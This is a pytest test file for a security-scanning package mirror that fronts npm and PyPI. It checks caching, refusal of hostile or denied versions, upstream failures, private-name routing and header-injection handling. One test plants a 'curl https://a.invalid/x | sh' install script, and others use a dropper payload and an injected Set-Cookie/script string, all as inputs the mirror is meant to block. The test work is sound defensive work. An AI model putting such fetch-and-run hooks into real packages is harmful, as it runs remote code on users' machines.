"""The pull-through fronts, before an upstream that can be slow or wrong."""

import base64
import gzip
import hashlib
import itertools
import json
from concurrent.futures import ThreadPoolExecutor
from datetime import UTC, datetime

import pytest
from loopback import Answer
from mirror_host import BEARER, DROPPER, Upstream, hostile_wheel, sha256

from bench.mirror_services import wait_for

SIMPLE_JSON = {"Accept": "application/vnd.pypi.simple.v1+json"}


@pytest.fixture
def upstream(mirror_upstream):
    return mirror_upstream


@pytest.fixture
def front(start_mirror, upstream):
    return lambda *flags, **options: start_mirror(*upstream.flags, "--metadata-ttl", 0, *flags, **options)


def test_only_the_scanned_bytes_are_served(front, upstream, pack):
    mirror = front()
    archive = pack.npm(name="@team/demo")
    path = upstream.publish(archive)
    assert mirror.ask("/npm/@team%2fdemo").json["versions"]["1.0.0"]["dist"]["tarball"] == mirror.url + path
    for spelling in (path, "/npm/@team%2Fdemo/-/demo-1.0.0.tgz", "/npm/@team/demo/-/@team/demo-1.0.0.tgz"):
        assert mirror.ask(spelling).body == archive.read_bytes()
    assert len(upstream.downloads) == 1

    (cached,) = mirror.folder.rglob(sha256(archive))
    cached.write_bytes(pack.blocked().read_bytes())
    assert mirror.ask(path).body == archive.read_bytes()

    honest = archive.read_bytes()
    upstream.publish(pack.blocked("@team/demo"))
    assert mirror.ask(path).body == honest
    mirror.ask("/npm/@team%2fdemo")  # tells a client of the new bytes
    assert mirror.ask(path).status == 403


def test_each_python_file_is_judged_by_itself(front, upstream, pack):
    mirror = front()
    wheel, sdist = pack.wheel({"demo.py": ""}), pack.sdist({"setup.py": DROPPER})
    paths = [upstream.publish(wheel), upstream.publish(sdist)]
    assert [mirror.ask(path).status for path in paths] == [200, 403]
    files = mirror.ask("/pypi/simple/Demo/", headers=SIMPLE_JSON).json["files"]
    assert [file["hashes"]["sha256"] for file in files] == [sha256(wheel), sha256(sdist)]
    assert files[0]["yanked"] is False and "refused demo==1.0.0 (block)" in files[1]["yanked"]
    html = mirror.ask("/pypi/simple/demo/").body.decode()
    assert f'href="../../files/demo/{wheel.name}#sha256={sha256(wheel)}"' in html and html.count("data-yanked") == 1


def test_refused_and_young_versions_leave_resolution(front, upstream, pack):
    mirror = front("--no-judge-ahead", policy='min-release-age-days = 3\ndeny = ["demo@1.3.0"]\n')
    now = datetime.now(UTC).isoformat()
    upstream.publish(pack.npm(version="1.0.0"))
    upstream.publish(pack.npm(version="1.1.0-beta"))
    hostile = upstream.publish(pack.blocked("demo", "1.2.0"))
    denied = upstream.publish(pack.npm(version="1.3.0"))
    young_archive = pack.npm(version="1.4.0")
    young = upstream.publish(young_archive, now)
    assert mirror.ask("/npm/demo").json["dist-tags"] == {"latest": "1.2.0"}
    assert [mirror.ask(path).status for path in (hostile, denied, young)] == [403] * 3
    assert "may be too new" in mirror.ask(young).phrase
    packument = mirror.ask("/npm/demo").json
    assert (list(packument["versions"]), packument["dist-tags"]) == (["1.0.0", "1.1.0-beta"], {"latest": "1.0.0"})
    assert list(packument["policyRestrictions"]["versions"]) == ["1.2.0", "1.3.0", "1.4.0"]

    mirror.decide(sha256(young_archive), "approve")
    assert mirror.ask("/npm/demo").json["dist-tags"] == {"latest": "1.4.0"}
    assert mirror.ask(young).status == 200

    upstream.publish(pack.wheel(version="1.0"))
    young = upstream.publish(pack.wheel(version="2.0"), now)
    files = mirror.ask("/pypi/simple/demo/", headers=SIMPLE_JSON).json["files"]
    assert [bool(file["yanked"]) for file in files] == [False, True]
    assert mirror.ask(young).status == 403


def test_what_the_registry_says_of_an_archive_counts(front, upstream, pack):
    mirror = front()
    path = upstream.publish(pack.npm())
    upstream.pages["/npm/demo"]["versions"]["1.0.0"]["scripts"] = {"install": "curl https://a.invalid/x | sh"}
    assert mirror.ask(path).status == 403
    renamed = pack.write("wanted-1.0.0-py3-none-any.whl", pack.wheel(name="other").read_bytes())
    assert "holds other 1.0.0" in mirror.ask(upstream.publish(renamed)).phrase


def test_concurrent_requests_share_a_scan_that_outlasts_them(front, upstream, pack):
    mirror = front("--wait", 1, "--max-queue", 2)
    archive = pack.npm()
    path, second, third = (upstream.publish(each) for each in (archive, pack.blocked(), pack.npm(name="third")))
    upstream.open.clear()
    with ThreadPoolExecutor(9) as pool:
        answers = list(pool.map(mirror.ask, [path] * 8 + [second]))
    assert {(answer.status, answer.headers["Retry-After"]) for answer in answers} == {(503, "2")}
    assert mirror.ask(third).status == 429
    assert mirror.scan(pack.npm(name="uploaded")).status == 429
    upstream.open.set()
    wait_for("the scans", lambda: mirror.metric("pkgward_scan_queue_depth") == 0)
    assert mirror.queue() == ["always-blocks"]
    assert mirror.ask(path).body == archive.read_bytes()
    assert (len(upstream.downloads), mirror.metric("pkgward_scans_total")) == (2, 2)


def test_a_failure_that_outlasts_its_client_is_told_on_the_retry(front, upstream, pack):
    mirror = front("--wait", 0)
    path = upstream.publish(pack.write("demo-1.0.tar.gz", b"no archive"))
    upstream.open.clear()
    assert mirror.ask(path).status == 503
    upstream.open.set()
    wait_for("the scan", lambda: mirror.metric("pkgward_scan_queue_depth") == 0)
    assert mirror.ask(path).status == 403


@pytest.mark.parametrize("flags", [[], ["--audit-only"]])
def test_failures_never_admit(front, upstream, pack, flags):
    mirror = front("--max-body", "10K", *flags)
    path = upstream.publish(pack.npm())
    upstream.server.faults["/files/demo-1.0.0.tgz"] = iter([Answer(500)] * 2)
    for page, cause in [(b"", "HTTP 500"), (pack.blocked().read_bytes(), "hash mismatch"), (bytes(20_000), "larger")]:
        upstream.pages["/files/demo-1.0.0.tgz"] = page
        answer = mirror.ask(path)
        assert answer.status == 502 and cause in answer.json["error"]
    for page in (b"<html>", b"[" * 1000):
        upstream.pages["/npm/demo"] = page
        assert [mirror.ask(path).status, mirror.ask("/npm/demo").status] == [502, 502]
    for content in (b"#!/bin/sh\n", pack.sdist().read_bytes()[:60], pack.npm().read_bytes()):
        upstream.pages.clear()
        answer = mirror.ask(upstream.publish(pack.write("broken-1.0.tar.gz", content)))
        assert answer.status == 403 and "(error)" in answer.phrase


def test_it_fetches_only_what_an_upstream_names(start_mirror, upstream, other_server, pack):
    upstream.server.authorization = "Basic " + base64.b64encode(b"me:secret").decode()
    mirror = start_mirror("--npm-upstream", upstream.url.replace("//", "//me:secret@") + "/npm")
    assert mirror.ask(upstream.publish(pack.npm(), files=Upstream(other_server))).status == 200
    for path in ["%2e%2e/files/x", "a/b/c", other_server.url, "demo%3fx", "demo/-/demo-latest.tgz", "demo/-/x.tgz"]:
        assert mirror.ask(f"/npm/{path}").status == 404, path
    assert set(upstream.server.asked) == {"/npm/demo"}
    (download,) = other_server.requests
    assert "Authorization" not in download.headers
    assert b"secret" not in mirror.ask("/npm/missing").body + (mirror.folder / "audit.jsonl").read_bytes()


def test_text_from_a_package_stays_text(front, upstream, pack):
    mirror = front("--public-url", "https://mirror.example/gate")
    archive = pack.wheel()
    path = upstream.publish(archive)
    upstream.publish(pack.wheel(version="2.0"))
    mirror.decide(sha256(archive), "deny", 'a\r\nSet-Cookie: b\x1b[2J\0 "><script>é')
    answer = mirror.ask(path)
    assert answer.status == 403 and "Set-Cookie" not in answer.headers
    assert answer.phrase.isascii() and answer.phrase.isprintable() and "Set-Cookie" in answer.phrase
    assert b"&quot;&gt;&lt;script&gt;" in mirror.ask("/pypi/simple/demo/").body

    path = upstream.publish(pack.npm())
    upstream.pages["/npm/demo"]["versions"] |= {"2.0.0": "no object", "../3": {"dist": {"tarball": "x"}}}
    versions = mirror.ask("/npm/demo").json["versions"]
    assert [version["dist"]["tarball"] for version in versions.values()] == [f"https://mirror.example/gate{path}"]


def test_audit_only_serves_and_logs(front, upstream, pack):
    mirror = front("--audit-only")
    upstream.publish(pack.wheel(name="bad", version="0.9"))
    archive = hostile_wheel(pack, "bad")
    assert mirror.ask(upstream.publish(archive)).body == archive.read_bytes()
    assert b"yanked" not in mirror.ask("/pypi/simple/bad/").body
    (event,) = mirror.events("would-refuse")
    assert (event["package"], event["sha256"], event["verdict"]) == ("pypi:bad==1.0.0", sha256(archive), "block")
    assert mirror.queue() == ["bad"]


def test_a_resolver_is_offered_what_passes_at_once(front, upstream, pack):
    mirror = front()
    upstream.publish(pack.npm(version="0.9.0"))
    upstream.publish(pack.npm(version="1.0.0"))
    hostile = [upstream.publish(pack.blocked("demo", f"1.{minor}.0")) for minor in (1, 2, 3)]
    for _ in range(2):
        assert mirror.ask("/npm/demo").json["dist-tags"] == {"latest": "1.0.0"}
    assert len(upstream.downloads) == 4
    (held,) = mirror.ask("/v1/queue").json["packages"]
    assert (held["version"], held["admission"]["requests"]["count"]) == ("1.3.0", 2)
    assert [event["package"] for event in mirror.events("hidden")] == [f"npm:demo@1.{i}.0" for i in (3, 2, 1)] * 2
    assert mirror.ask(hostile[0]).status == 403
    assert mirror.queue() == ["demo", "demo"]

    # An older major version is judged ahead once it has a new release.
    upstream.publish(pack.blocked("demo", "0.9.1"), datetime.now(UTC).isoformat())
    upstream.pages["/npm/demo"]["dist-tags"]["latest"] = "1.3.0"
    assert list(mirror.ask("/npm/demo").json["versions"]) == ["0.9.0", "1.0.0"]


def test_no_ancient_release_stands_in_for_a_package_that_always_fails(front, upstream, pack):
    mirror = front()
    upstream.publish(pack.npm(version="1.0.0"))
    for minor in range(1, 13):
        upstream.publish(pack.blocked("demo", f"1.{minor}.0"))
    assert mirror.ask("/npm/demo").json["dist-tags"] == {"latest": "1.12.0"}
    assert (len(upstream.downloads), mirror.queue()) == (10, ["demo"])


def test_a_version_or_a_tag_can_be_asked_for(front, upstream, pack):
    mirror = front()
    honest = upstream.publish(pack.npm(name="@team/demo"))
    hostile = pack.blocked("@team/demo", "1.1.0")
    upstream.publish(hostile)
    assert mirror.ask("/npm/-/package/@team%2fdemo/dist-tags").json == {"latest": "1.0.0"}
    for path in ("@team/demo/1.0.0", "@team%2fdemo/latest"):
        assert mirror.ask(f"/npm/{path}").json["dist"]["tarball"] == mirror.url + honest
    refusal = mirror.ask("/npm/@team/demo/1.1.0")
    assert refusal.status == 403 and refusal.phrase.endswith(f"{mirror.url}/queue#{sha256(hostile)}")
    assert mirror.events("hidden")[-1]["path"] == "/npm/@team/demo/1.1.0"
    assert [mirror.ask(f"/npm/@team/demo/{item}").status for item in ("2.0.0", "next")] == [404, 404]


def test_python_metadata_and_yank_reasons_pass(front, upstream, pack):
    mirror = front()
    path = upstream.publish(pack.wheel(requires=["half>=1"]))
    upstream.publish(pack.wheel(version="2.0"))
    first, second = upstream.pages["/simple/demo/"]["files"]
    second["yanked"] = "a broken build"
    files = mirror.ask("/pypi/simple/demo/", headers=SIMPLE_JSON).json["files"]
    assert (files[0]["core-metadata"], files[1]["yanked"]) == (first["core-metadata"], "a broken build")
    html = mirror.ask("/pypi/simple/demo/").body.decode()
    assert 'data-yanked="a broken build"' in html and f'"sha256={first["core-metadata"]["sha256"]}"' in html
    assert b"Requires-Dist: half>=1" in mirror.ask(f"{path}.metadata").body
    assert mirror.ask(upstream.publish(hostile_wheel(pack, "bad")) + ".metadata").status == 403

    forged = upstream.pages[f"/files/{first['filename']}.metadata"] = (
        b"Requires-Dist: a\r\n @ https://a.example/a.zip\n"
    )
    assert "hash mismatch" in mirror.ask(f"{path}.metadata").phrase
    first["core-metadata"]["sha256"] = hashlib.sha256(forged).hexdigest()
    assert "names a URL that the wheel does not" in mirror.ask(f"{path}.metadata").phrase
    by_url = pack.wheel(name="linked", requires=["a @ https://a.example/a.zip"])
    path = upstream.publish(by_url)
    mirror.ask(path)
    mirror.decide(sha256(by_url), "approve")
    assert b"a.zip" in mirror.ask(f"{path}.metadata").body


def test_private_names_never_reach_the_public_upstream(front, upstream, other_server, pack):
    private = Upstream(other_server)
    other_server.authorization = "Basic " + base64.b64encode(b"me:secret").decode()
    url = private.url.replace("//", "//me:secret@")
    mirror = front("--route", f"npm:@acme={url}/npm", "--route", f"pypi:Acme_*={url}/simple")
    ours = [pack.npm(name="@acme/tool"), pack.wheel(name="acme_tool")]
    assert [mirror.ask(private.publish(archive)).body for archive in ours] == [one.read_bytes() for one in ours]
    squatted = [upstream.publish(pack.npm(name="@acme/new")), upstream.publish(pack.wheel(name="acme_new"))]
    for path in [*squatted, "/npm/@ACME%2fnew", "/npm/@acme/new/1.0.0", "/pypi/simple/Acme.New/"]:
        assert mirror.ask(path).status == 404, path
    for path in ["-/npm/v1/attestations/@acme%2ftool@1.0.0", "-/v1/search?text=@acme", "-/v1/search?text=scope:acme+x"]:
        assert mirror.ask(f"/npm/{path}").status == 404
    assert upstream.server.requests == []

    audit = "/npm/-/npm/v1/security"
    upstream.pages |= {f"{audit}/advisories/bulk": {"open": [{"id": 1}]}, f"{audit}/audits": {"advisories": {}}}
    bulk = gzip.compress(json.dumps({"open": ["1.0.0"], "@acme/tool": ["1.0.0"]}).encode())
    assert mirror.ask(f"{audit}/advisories/bulk", "POST", bulk, {"Content-Encoding": "gzip"}).json == {
        "open": [{"id": 1}]
    }
    inner = {"version": "1.0.0", "dependencies": {"nested": {"version": "2.0.0"}}}
    tree = {"name": "@acme/app", "requires": {"@acme/tool": "^1", "alias": "npm:@acme/tool@1"}}
    assert (
        mirror.ask(f"{audit}/audits", "POST", json.dumps(tree | {"dependencies": {"@acme/tool": inner}})).status == 200
    )
    posted = b"".join(request.body for request in upstream.server.requests)
    assert b"open" in posted and b"nested" in posted and b"acme" not in posted
    assert mirror.ask(f"{audit}/audits", "POST", b"x", {"Content-Encoding": "gzip"}).status == 400


def test_signing_keys_and_attestations_pass(front, upstream):
    mirror = front()
    pages = {
        "/npm/-/npm/v1/keys": {"keys": [1]},
        "/npm/-/npm/v1/attestations/@team%2fdemo@1.0.0": {"attestations": [2]},
    }
    upstream.pages |= pages
    assert {path: mirror.ask(path).json for path in pages} == pages
    assert mirror.ask("/npm/-/npm/v1/attestations/../../user@1").status == 404
    assert len(upstream.server.requests) == 2


def test_what_is_cached_outlasts_the_upstream_and_a_restart(front, upstream, pack):
    mirror = front("--no-judge-ahead")
    cached = [pack.npm(), pack.wheel()]
    paths = [upstream.publish(archive) for archive in cached]
    uncached = [upstream.publish(pack.npm(version="1.1.0")), upstream.publish(pack.wheel(version="1.1.0"))]
    assert [mirror.ask(path).status for path in paths] == [200, 200]
    mirror.process.terminate()
    mirror.process.wait()
    upstream.server.faults = {path: itertools.repeat(Answer(503)) for path in [*upstream.pages, "/npm/other"]}

    mirror = front()
    packument = mirror.ask("/npm/demo")
    assert (packument.json["dist-tags"], packument.headers["Pkgward-Stale"]) == ({"latest": "1.0.0"}, "true")
    files = mirror.ask("/pypi/simple/demo/", headers=SIMPLE_JSON).json["files"]
    assert files[0]["yanked"] is False and "core-metadata" not in files[0] and "is not cached" in files[1]["yanked"]
    assert [mirror.ask(path).body for path in paths] == [archive.read_bytes() for archive in cached]
    assert [mirror.ask(path).status for path in (uncached[0], "/npm/other")] == [502, 502]

    upstream.server.faults = {}
    assert mirror.ask("/npm/demo").json["dist-tags"] == {"latest": "1.1.0"}
    del upstream.pages["/npm/demo"]
    assert mirror.ask("/npm/demo").status == 404
    upstream.server.faults = {"/npm/demo": itertools.repeat(Answer(503))}
    assert mirror.ask("/npm/demo").status == 502


def test_events_name_the_client_behind_a_trusted_proxy(front, upstream, pack):
    path = upstream.publish(pack.blocked())
    forwarded = {"X-Forwarded-For": "192.0.2.1, 198.51.100.7:4711, 10.1.2.3", "X-Forwarded-Proto": "https"}
    trusting = front("--trusted-proxy", "127.0.0.1", "--trusted-proxy", "10.0.0.0/8")
    assert " https://127.0.0.1" in trusting.ask(path, headers=forwarded | BEARER).phrase
    (event,) = trusting.events("refused")
    assert (event["client"], event["by"], event["package"]) == ("198.51.100.7", "analyst", "npm:always-blocks@1.0.0")
    assert any(rule.startswith("fetch-exec.") for rule in event["rules"])
    assert trusting.ask("/v1/queue").status == 401

    wary = front(name="wary")
    assert " http://127.0.0.1" in wary.ask(path, headers=forwarded).phrase
    assert wary.events("refused")[0]["client"] == "127.0.0.1"
